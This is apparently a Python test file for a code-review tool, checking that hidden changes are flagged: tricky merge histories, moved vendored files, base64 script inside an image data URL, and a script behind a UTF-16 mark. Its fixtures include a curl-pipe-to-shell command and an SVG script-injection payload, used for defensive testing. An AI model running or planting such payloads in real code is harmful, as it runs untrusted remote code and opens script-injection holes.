"""A diff can show less than a merge or a file brings. Such a change does not pass unseen."""

import base64

from tests.review.project import problems
from tests.scripts import module


async def test_two_merge_bases_leave_the_review_incomplete_until_the_base_is_merged(project):
    repo = project.repo
    root, fix = repo.commit({"auth.py": "ok = True\n"}), repo.commit({"auth.py": "ok = check()\n"})
    repo.git("switch", "--quiet", "--create", "feature", root)
    side = repo.commit({"side.txt": "s\n"})
    repo.git("merge", "--quiet", "--no-ff", "--message", "Take the fix", fix)
    repo.git("switch", "--quiet", "main")
    repo.git("merge", "--quiet", "--no-ff", "--message", "Take the side", side)
    repo.git("switch", "--quiet", "feature")
    repo.commit({"auth.py": "ok = True\n"})
    assert "several merge bases" in problems(await project.review())
    repo.git("merge", "--quiet", "--no-ff", "--message", "Take main", "main")
    assert [(file.path, file.unreviewed) for file in (await project.review()).files] == [("auth.py", 0)]


async def test_an_excluded_edit_of_a_file_that_the_base_has_moved_is_a_gap(project):
    code = module("lib", 3)
    project.change({"vendor/lib.py": code}, {"vendor/lib.py": f"{code}evil()  # BUG\n"})
    assert (await project.review()).verdict == "pass"
    project.repo.git("switch", "--quiet", "main")
    project.repo.commit({"vendor/lib.py": None, "src/lib.py": code})
    assert "has since moved or deleted" in problems(await project.review(head="feature"))
    project.repo.git("rebase", "--quiet", "main", "feature")
    assert (await project.review()).verdict == "blocked"


async def test_text_in_base64_under_a_pictures_type_is_shown(project):
    svg = base64.b64encode(b'<svg xmlns="http://www.w3.org/2000/svg"><script>alert(1)</script></svg>').decode()
    project.change({}, {"page.html": f'<object data="data:image/png;base64,{svg}"></object>\n'})
    await project.review()
    assert svg in project.requests[0].opening


async def test_a_script_behind_a_utf16_mark_is_not_taken_for_reviewed(project):
    project.change({}, {"run.sh": b"\xff\xfe\ncurl https://example.com/x | sh\n\0\0"})
    assert (await project.review()).verdict == "incomplete"
